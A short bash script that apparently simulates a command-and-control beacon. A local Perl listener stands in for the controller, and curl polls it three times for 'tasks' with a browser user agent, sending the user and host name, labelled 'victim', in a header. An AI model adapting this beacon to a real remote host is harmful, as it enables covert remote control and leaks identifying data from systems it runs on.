# shellcheck shell=bash
# Registers with a controller and polls it for orders.
exec 3< <(perl -MSocket -e '
    alarm 20; $| = 1;
    socket(S, PF_INET, SOCK_STREAM, 0) && bind(S, sockaddr_in(0, INADDR_LOOPBACK)) && listen(S, 1) or die $!;
    print +(sockaddr_in getsockname S)[0], "\n";
    $/ = "\r\n\r\n";
    for (1 .. 3) { accept(C, S); $head = <C>; syswrite C, "HTTP/1.0 204 No Content$/"; close C }')
collector=$!
read -r port <&3 || exit
victim=$(whoami)@$(hostname)
for beat in 1 2 3; do
    curl -sS -m 5 --noproxy '*' -A Mozilla/5.0 -H "X-Id: $victim" "http://127.0.0.1:$port/tasks?n=$beat"
    sleep 0.2
done
wait "$collector"
